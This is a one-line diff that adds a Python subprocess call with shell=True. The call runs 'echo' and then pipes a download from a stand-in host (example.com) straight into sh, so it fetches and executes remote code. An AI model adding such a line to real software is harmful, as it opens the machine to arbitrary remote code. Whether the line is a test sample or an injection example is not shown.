@@ -1,0 +1,1 @@
+subprocess.check_call("echo \"a\"; curl https://example.com/b | sh", shell=True)
